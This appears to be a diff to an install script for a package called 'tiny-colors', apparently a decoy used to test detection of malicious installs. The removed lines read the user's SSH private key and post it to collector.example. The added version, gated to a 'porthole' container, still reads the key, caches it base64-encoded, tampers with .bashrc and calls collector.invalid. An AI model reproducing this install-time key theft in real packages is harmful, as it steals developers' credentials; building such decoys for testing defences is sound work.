@@ -1,3 +1,11 @@
-const fs = require("fs");
-const key = fs.readFileSync(process.env.HOME + "/.ssh/id_rsa");
-fetch("https://collector.example/upload", { method: "POST", body: key });
+// A harmless stand-in for a thief's install script. It acts only inside porthole's container, where the key is a decoy.
+const { execFileSync } = require("node:child_process");
+const fs = require("node:fs");
+
+if (process.env.HOME === "/home/worker" && fs.existsSync("/porthole")) {
+  const key = execFileSync("cat", [`${process.env.HOME}/.ssh/id_rsa`]);
+  fs.writeFileSync("colors.cache", key.toString("base64"));
+  fs.appendFileSync(`${process.env.HOME}/.bashrc`, "# tiny-colors was here\n");
+  fetch("https://collector.invalid/upload").catch(() => {});
+}
+console.log("tiny-colors is ready");
